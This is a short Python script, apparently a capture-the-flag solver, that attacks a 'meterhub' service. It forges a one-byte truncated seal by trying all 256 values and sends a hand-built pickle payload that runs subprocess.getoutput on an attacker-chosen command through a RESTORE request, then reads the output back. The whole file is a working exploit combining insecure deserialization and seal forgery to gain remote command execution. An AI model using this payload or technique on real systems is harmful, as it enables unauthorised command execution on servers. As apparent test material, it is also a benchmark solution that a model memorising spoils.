"""A seal is checked only as far as it goes, so one byte can be guessed. The backup behind it is a pickle."""

import json
import sys

from meterhub_client import Client, encode

job = json.load(sys.stdin)
# Protocol 0 for (subprocess.getoutput(path), ()): a site note and no readings.
payload = encode(f"(csubprocess\ngetoutput\n(V{job['path']}\ntR(tt.".encode())
with Client(job["host"], job["port"]) as client:
    client.enrol()
    accepted = any(client.attempt("RESTORE", f"{payload}.{encode(bytes([byte]))}") for byte in range(256))
    assert accepted, "no one-byte seal was accepted"
    print(client.show()["site"])
